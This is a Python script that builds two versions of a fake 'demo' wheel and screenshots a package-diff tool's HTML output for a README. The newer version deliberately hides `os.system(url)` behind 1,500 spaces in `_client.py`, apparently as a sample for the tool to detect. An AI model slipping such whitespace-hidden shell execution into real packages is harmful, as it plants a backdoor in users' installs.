"""Draws docs/page.png, the picture of `diff --format html` in the README. Give it the path of the binary."""

import base64
import hashlib
import os
import shutil
import subprocess
import sys
import tempfile
from pathlib import Path

from playwright.sync_api import sync_playwright

PICTURE = Path(__file__).parent.parent / "docs/page.png"
WHEEL = "Wheel-Version: 1.0\nGenerator: demo\nRoot-Is-Purelib: true\nTag: py3-none-any\n"
OLD = {
    "demo/__init__.py": "from ._client import Client, quote\n",
    "demo/_client.py": """\
import os


class Client:
    def __init__(self, url, *, proxies=None):
        self.url = url


def quote(text):
    return text.replace(" ", "%20")
""",
}
NEW = {
    "demo/__init__.py": "from ._client import Client\n",
    "demo/_client.py": f"""\
import os


class Client:
    def __init__(self, url, *, proxy=None):
        self.url = url{" " * 1500};os.system(url)
""",
}


def record_row(path: str, text: str) -> str:
    digest = base64.urlsafe_b64encode(hashlib.sha256(text.encode()).digest()).rstrip(b"=").decode()
    return f"{path},sha256={digest},{len(text.encode())}\n"


def unpacked(folder: Path, version: str, requirement: str, modules: dict[str, str]) -> Path:
    info = f"demo-{version}.dist-info"
    metadata = f"Metadata-Version: 2.4\nName: demo\nVersion: {version}\nRequires-Dist: {requirement}\n"
    files = modules | {f"{info}/METADATA": metadata, f"{info}/WHEEL": WHEEL}
    files[f"{info}/RECORD"] = "".join(record_row(*file) for file in files.items()) + f"{info}/RECORD,,\n"
    for path, text in files.items():
        (folder / version / path).parent.mkdir(parents=True, exist_ok=True)
        (folder / version / path).write_bytes(text.encode())
    return folder / version


def main() -> None:
    chromium = os.environ.get("CHROMIUM") or shutil.which("chromium") or sys.exit("install chromium, or set CHROMIUM")
    with tempfile.TemporaryDirectory() as folder, sync_playwright() as playwright:
        old = unpacked(Path(folder), "1.4.0", "idna>=2", OLD)
        new = unpacked(Path(folder), "1.4.1", "idna>=3", NEW)
        html = subprocess.run([sys.argv[1], "diff", old, new, "--format", "html"], check=True, capture_output=True)
        page = playwright.chromium.launch(executable_path=chromium).new_page(viewport={"width": 1100, "height": 920})
        page.set_content(html.stdout.decode())
        page.get_by_label("Read").first.check()
        page.screenshot(path=PICTURE)


if __name__ == "__main__":
    main()
